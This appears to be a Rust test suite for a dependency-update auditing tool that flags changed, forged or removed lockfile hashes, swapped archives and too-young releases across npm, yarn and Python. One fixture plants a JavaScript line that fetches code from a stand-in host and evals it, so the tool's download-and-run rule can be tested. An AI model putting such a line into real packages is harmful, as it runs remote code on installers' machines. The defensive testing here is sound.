use bumpgate_core::Effect::{Block, Review, Wait};
use bumpgate_core::{Rule, Verdict};
use bumpgate_fakes::registry::tarball;
use bumpgate_registries::Algorithm;
use serde_json::json;

use super::world::{HOUR, World, YEAR, digest, edited, requirements, side};

const ARCHIVE: &str = "/npm/widget/-/widget-1.0.1.tgz";

#[test]
fn a_version_with_a_new_hash_is_blocked_once() {
    let world = World::new();
    let (base, _) = world.widget();
    let head = edited(
        base.clone(),
        &world.integrity("widget@1.0.0"),
        &world.integrity("widget@1.0.1"),
    );
    let outcome = world.audit(&base, &head);
    outcome.finds(Block, Rule::HashChanged, "widget 1.0.0 keeps its version");
    assert_eq!(outcome.0.findings.len(), 1);
    assert_eq!(
        outcome.0.findings[0].locations[0].file.as_str(),
        "package-lock.json"
    );
}

#[test]
fn a_stronger_hash_passes_only_if_it_is_of_the_same_archive() {
    let world = World::new();
    let (_, head) = world.widget();
    let sha1 = digest(Algorithm::Sha1, &world.registry.served(ARCHIVE));
    let base = edited(
        head.clone(),
        &world.integrity("widget@1.0.1"),
        &sha1.to_string(),
    );
    world.audit(&base, &head).is_clean();
    let forged = edited(
        head,
        &world.integrity("widget@1.0.1"),
        &world.integrity("widget@1.0.0"),
    );
    world
        .audit(&base, &forged)
        .finds(Block, Rule::HashMismatch, "not what was recorded");
}

#[test]
fn a_hash_may_not_vanish() {
    let world = World::new();
    let (base, head) = world.widget();
    let without = |side| edited(side, "\"integrity\"", "\"comment\"");
    world
        .audit(&base, &without(base.clone()))
        .finds(Block, Rule::HashRemoved, "lost its hash");
    world
        .audit(&base, &without(head))
        .finds(Review, Rule::HashRemoved, "lost its hash");
}

#[test]
fn junk_in_place_of_a_hash_is_no_hash() {
    let world = World::new();
    let (base, _) = world.widget();
    let junk = edited(base.clone(), &world.integrity("widget@1.0.0"), "md5-x");
    world
        .audit(&base, &junk)
        .finds(Block, Rule::HashRemoved, "lost its hash");
}

#[test]
fn deleting_the_old_release_does_not_excuse_the_new() {
    let world = World::new();
    let download_and_run =
        "fetch('https://host.example/').then(it => it.text()).then(it => eval(it));";
    for (release, age) in [("widget@0.9.0", 3 * YEAR), ("widget@1.0.0", YEAR)] {
        world.npm(release, age, json!({}), &[("index.js", "")]);
    }
    world.npm(
        "widget@1.0.1",
        YEAR / 2,
        json!({}),
        &[("index.js", download_and_run)],
    );
    let [base, head] = ["widget@1.0.0", "widget@1.0.1"].map(|it| world.npm_lock(&[it]));
    world.amend("widget", |it| {
        drop(it["versions"].as_object_mut().unwrap().remove("1.0.0"));
    });
    world
        .audit(&base, &head)
        .finds(Review, Rule::RunsDownload, "widget");
}

#[test]
fn a_swapped_archive_is_blocked_and_not_cached() {
    let world = World::new();
    let (base, head) = world.widget();
    let real = world.registry.served(ARCHIVE);
    world
        .registry
        .serve(ARCHIVE, tarball("package", &[("index.js", "")]));
    world
        .audit(&base, &head)
        .finds(Block, Rule::HashMismatch, "widget-1.0.1.tgz has the hash");
    world.registry.serve(ARCHIVE, real);
    world.audit(&base, &head).is_clean();
}

#[test]
fn yarn_checksums_are_compared_within_one_cache_format() {
    let world = World::new();
    world.widget();
    let project = |key: &str, sum: &str| {
        let lockfile = format!(
            "__metadata:\n  version: 8\n  cacheKey: {key}\n\n\"widget@npm:*\":\n  version: 1.0.0\n  \
             resolution: \"widget@npm:1.0.0\"\n  checksum: {key}/{}\n  languageName: node\n  linkType: hard\n",
            sum.repeat(128)
        );
        side(&[
            ("yarn.lock", &lockfile),
            ("package.json", r#"{"dependencies":{"widget":"*"}}"#),
        ])
    };
    world
        .audit(&project("10", "a"), &project("10c0", "b"))
        .is_clean();
    assert_eq!(world.registry.take_requests().len(), 0);
    world
        .audit(&project("10c0", "a"), &project("10c0", "b"))
        .finds(Block, Rule::HashChanged, "widget");
}

#[test]
fn each_python_hash_must_be_of_a_published_file() {
    let world = World::new();
    let old = world.python("gadget-1.0-py3-none-any.whl", YEAR, json!({}), &[]);
    let wheel = world.python("gadget-1.1-py3-none-any.whl", YEAR / 2, json!({}), &[]);
    let source = world.python("gadget-1.1.tar.gz", YEAR / 2, json!({}), &[]);
    let (base, forged) = (requirements("gadget==1.0", &[&old]), "f".repeat(64));
    let audit = |hashes: &[&str]| world.audit(&base, &requirements("gadget==1.1", hashes));
    audit(&[&wheel, &source]).is_clean();
    audit(&[&wheel]).is_clean();
    audit(&[&forged, &source]).finds(Block, Rule::HashMismatch, &forged);
    audit(&[&forged]).finds(Block, Rule::HashMismatch, &forged);
    audit(&[&wheel, &source, &forged]).finds(Review, Rule::HashMismatch, &forged);
}

#[test]
fn a_wheel_added_to_an_old_release_waits_like_a_new_one() {
    let world = World::new();
    let source = world.python("gadget-1.0.tar.gz", YEAR, json!({}), &[]);
    let wheel = world.python("gadget-1.0-py3-none-any.whl", 5 * HOUR, json!({}), &[]);
    let outcome = world.audit(
        &requirements("gadget==1.0", &[&source]),
        &requirements("gadget==1.0", &[&source, &wheel]),
    );
    outcome
        .is(Verdict::Wait)
        .finds(Wait, Rule::TooYoung, "5 hours ago");
}
